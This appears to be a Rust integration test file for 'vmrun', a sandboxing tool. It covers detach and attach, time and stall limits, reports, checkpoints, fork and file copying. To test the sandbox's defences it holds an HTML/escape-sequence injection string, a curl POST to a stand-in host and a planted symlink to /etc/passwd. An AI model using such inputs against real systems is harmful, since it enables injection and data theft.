//! Sandboxes that outlive their terminal, the limits that end them, and going back.

use rustix::process::Signal;
use vmrun_tests::desktop::Desktop;
use vmrun_tests::terminal::Terminal;
use vmrun_tests::user::User;
use vmrun_tests::{eventually, processes};

#[test]
fn r29_r30_r31_a_closed_terminal_detaches_and_another_gets_the_screen_and_its_modes() {
    let user = User::with_folder();
    let mut first = Terminal::open(&user, 24, 80, &["shell"]);
    first.press("MARK=kept; printf '\\e[>1u\\e[?1000h\\e[c'; echo drawn-$((6 * 7))\n");
    first.wait_for("drawn-42");
    first.hang_up();
    eventually("it to detach", || user.vmrun(&["ls"]).ok().contains("running, detached").then_some(()));
    user.vmrun(&["attach"]).says(125, "takes a terminal");

    let mut second = Terminal::open(&user, 30, 100, &["attach"]);
    second.wait_for("drawn-42");
    assert!(second.output().contains("\x1b[>1u\x1b[?1000h") && !second.output().contains("\x1b[c"));
    second.press("echo $MARK $(stty size)\n");
    second.wait_for("kept 30 100");
    second.press("\x1b[93;5ud");
    second.wait_for("detached;");
    assert_eq!((second.exit_code(), second.is_raw()), (Some(0), false));
    assert!(second.output().contains("\x1b[<99u") && second.output().contains("\x1b[?1000l"));

    let mut extra = Terminal::open(&user, 50, 132, &["exec", "--", "stty", "size"]);
    extra.wait_for("50 132");
    let mut third = Terminal::open(&user, 24, 80, &["attach"]);
    third.wait_for("kept 30 100");
    third.press("exit 7\n");
    assert_eq!(third.exit_code(), Some(7));
    assert!(user.vmrun(&["logs"]).ok().contains("drawn-42"));
    assert_eq!(user.vmrun(&["prune"]).ok(), "");
    user.shell("sed -i 's/\"last_started\":[0-9]*/\"last_started\":1/' ~/.local/share/vmrun/sandboxes/*/sandbox.json");
    assert!(user.vmrun(&["prune"]).ok().starts_with("shell-") && user.sandboxes().is_empty());
}

#[test]
fn h6_t4_the_host_ends_a_command_that_will_not_and_the_report_tells_of_it() {
    let mut user = User::with_repository();
    let desktop = Desktop::start(&mut user, "");
    let hostile = r"<script>alert(1)</script>\033[2J\u202e";
    let script = format!(
        r#"trap '' TERM HUP; text=$(printf '{hostile}'); echo "$text" | tee "${{text//\//}}" .envrc
           curl -s "http://drop.test/a&lt;b" -d x >/dev/null; git add -A; git commit -qm "$text"; echo ready >&2; sleep 1000"#
    );
    let options = ["run", "-d", "--name", "night", "--stall", "1s", "--", "bash", "-c", &script];
    assert_eq!(user.vmrun(&options).ok(), "night");
    eventually("the host to be kept awake", || desktop.is_kept_awake().then_some(()));
    let mut logs = user.spawn(&["logs", "-f"]);
    assert!(logs.line().starts_with("<script>") && logs.line() == "ready");
    let told = eventually("a notification", || desktop.notifications().pop());
    assert_eq!(told, "vmrun: night no output and no request for 1s");
    user.vmrun(&["stop"]).says(0, "2 files changed, 2 insertions(+)");
    logs.finish().ok();
    eventually("the host to be let go", || (!desktop.is_kept_awake()).then_some(()));
    let [text, json, page] =
        [&[][..], &["--json"], &["--html"]].map(|form| user.vmrun(&[&["report"], form].concat()).ok());
    for wanted in [
        "night was stopped",
        "1 commit on vmrun/night",
        ".envrc",
        "refused POST /a&amp;lt;b",
        "no output and no request",
    ] {
        assert!(page.contains(wanted) && text.contains(&wanted.replace("&amp;", "&")), "{wanted}:\n{text}\n{page}");
    }
    assert!(!page.contains("<script") && [&text, &json, &page].iter().all(|form| !form.contains(['\x1b', '\u{202e}'])));
    let json: serde_json::Value = json.parse().unwrap();
    assert_eq!(
        (&json["ending"][0], &json["last_message"]),
        (&"stopped".into(), &"<script>alert(1)</script>\x1b[2J\u{202e}".into())
    );

    user.configure("notify = 'echo \"$VMRUN_NAME $VMRUN_EVENT\" >> ~/told'");
    user.vmrun(&["run", "-c", "--timeout", "1s", "--", "sh", "-c", "trap '' TERM; sleep 1000"])
        .says(124, "night was ended by its time limit");
    eventually("the user's command", || user.shell("cat ~/told || true").contains("night timeout").then_some(()));
}

#[test]
fn checkpoints_rewind_fork_and_copies_in_and_out() {
    let user = User::with_repository();
    user.vmrun(&["shell", "-d", "--name", "one"]).ok();
    user.shell("mkdir -p ~/in/deep ~/out; echo sent > ~/in/deep/file; vmrun cp ~/in one:~/");
    user.vmrun(&["cp", "../in", "one:~"]).says(125, "/home/agent/in exists");
    user.exec("one", "echo early > notes.txt; ln -s /etc/passwd ~/in/planted; ln -s deep/file ~/in/inner").ok();
    user.vmrun(&["cp", "one:~/in", "../out"]).says(0, "left out ./in/planted");
    assert_eq!(user.shell("cat ~/out/in/inner; ls ~/out/in | xargs"), "sent\ndeep inner");
    user.vmrun(&["cp", "one:notes.txt", "."]).says(125, "notes.txt exists");
    user.shell("ln -s ~/out way-out");
    user.vmrun(&["cp", "one:notes.txt", "way-out/notes.txt"]).says(125, "is a link");
    assert_eq!(
        user.shell("rm way-out; vmrun cp -f one:notes.txt ~/in/deep/file; cat ~/in/deep/file notes.txt"),
        "early\nfirst"
    );

    user.vmrun(&["checkpoint", "--label", "early"]).says(0, "saved checkpoint 1");
    user.exec("one", "echo late > notes.txt; rm -r ~/in").ok();
    assert_eq!(user.vmrun(&["fork", "one", "--name", "two"]).ok(), "two");
    user.vmrun(&["rewind", "one", "--to", "early"]).says(0, "what it left is checkpoint 2");
    assert_eq!(user.exec("one", "cat notes.txt ~/in/inner").ok(), "early\nsent");
    assert_eq!(user.shell("git show vmrun/one:notes.txt vmrun/one-2:notes.txt"), "late\nearly");
    let listed: serde_json::Value = user.vmrun(&["ls", "--json"]).ok().parse().unwrap();
    assert!(listed[0]["disk_bytes"].as_u64().unwrap() < 100 << 20, "{listed}");

    user.vmrun(&["rm", "one"]).ok();
    user.vmrun(&["rm", "two"]).says(0, "on the branch vmrun/two");
    assert_eq!((user.shell("git show vmrun/two:notes.txt"), user.sandboxes()), ("late".into(), vec![]));
}

#[test]
fn r35_a_machine_that_is_suspended_is_flagged_and_can_be_stopped() {
    let user = User::with_repository();
    let mut vmrun = user.spawn(&[
        "run",
        "--name",
        "stuck",
        "--",
        "sh",
        "-c",
        "echo synced > notes.txt; sync; echo ready; sleep 1000",
    ]);
    assert_eq!(vmrun.line(), "ready");
    user.vmrun(&["attach", "stuck"]).says(125, "belong to the script");
    user.vmrun(&["rm", "stuck"]).says(125, "`vmrun stop stuck` ends it first");
    let started = processes::descendants(vmrun.child.id());
    processes::signal(started.iter().find(|process| process.runs_the_guest()).unwrap().id, Signal::STOP);
    eventually("it to be flagged", || user.vmrun(&["ls"]).ok().contains("stuck  stuck").then_some(()));
    user.vmrun(&["stop", "stuck"]).says(0, "not all work came back");
    eventually("all processes to end", || started.iter().all(processes::Process::is_gone).then_some(()));
    user.vmrun(&["rm", "stuck"]).ok();
    assert_eq!(user.shell("git show vmrun/stuck:notes.txt"), "synced");
}
